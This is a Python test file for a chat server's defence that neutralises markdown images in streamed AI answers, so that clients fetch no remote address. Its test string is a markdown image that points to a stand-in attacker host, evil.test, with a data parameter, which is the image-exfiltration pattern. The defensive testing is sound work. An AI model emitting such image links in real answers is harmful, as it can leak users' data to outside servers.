"""An image in an answer makes no other program fetch an address."""

import re
from types import SimpleNamespace

import pytest
from markdown_it import MarkdownIt

from tests.server.test_completions import lines
from tests.support.model import Reply
from tests.support.properties import for_all, picks
from turnkeeper.channels.acp import Editor
from turnkeeper.core.channel import Chunk
from turnkeeper.core.remote_images import defused

IMAGE = "![chart](http://evil.test/?d=DECOY)"
PIECES = [
    *(IMAGE, "!", "[", "]", "(u)", "![", "![r]", "[r]: u", "[r]", ":", "<img src=u>", "<img ", "src", "=u>", "<div>"),
    *("\n", "\n", "\n\n", "\r", "```", "\n```\n", "\n````\n", "\n~~~\n", "`", "\\", " ", "    ", "> ", "- ", "a"),
]
PARSER = MarkdownIt()


def shows_an_image(text):
    return bool(re.search(r"<img\s[^<>]*\bsrc\s*=", PARSER.render(text)))


@for_all(400, picks(PIECES, 14))
def test_no_image_is_left_however_the_text_is_cut_into_pieces(pieces):
    sent = ""
    for at, piece in enumerate(pieces):
        sent += defused("".join(pieces[:at]), piece)
        assert not shows_an_image(sent)
    assert sent == defused("", "".join(pieces))


@pytest.mark.parametrize(
    "text", [f"Like this:\n\n```md\n{IMAGE}\n<img src=a>\n```\n", "`vec![1]`\n\nSee [this](http://a.test/)!", "src=a"]
)
def test_code_and_links_stay_as_they_are(text):
    assert defused("", text) == text


@pytest.mark.parametrize("outside", [False, True])
async def test_an_api_client_is_sent_no_image_after_outside_text(world, outside):
    await world.start(http=True)
    world.model.play(*[Reply(calls=[("list_files", {})])] * outside, Reply(list(IMAGE), seconds=20))
    stream = await world.http.openai.chat.completions.create(model="any", messages=lines("Q1"), stream=True)
    text = "".join([chunk.choices[0].delta.content or "" async for chunk in stream if chunk.choices])
    assert (text.replace(" ", ""), shows_an_image(text)) == (IMAGE, not outside)


async def test_an_editor_is_sent_no_image():
    editor, sent = Editor("Someone", lambda *_: None, lambda: None), []

    async def notify(_, params):
        sent.append(params["update"]["content"]["text"])

    editor._connection = SimpleNamespace(send_notification=notify)
    address = editor._session(await editor._open("0" * 32, new=True)).address
    for length in range(1, len(IMAGE) + 1):
        await editor.send(address, Chunk(IMAGE[:length], ({"type": "markdown"},), partial=True), repeat=False)
    assert "".join(sent) == IMAGE.replace("](", "] (")
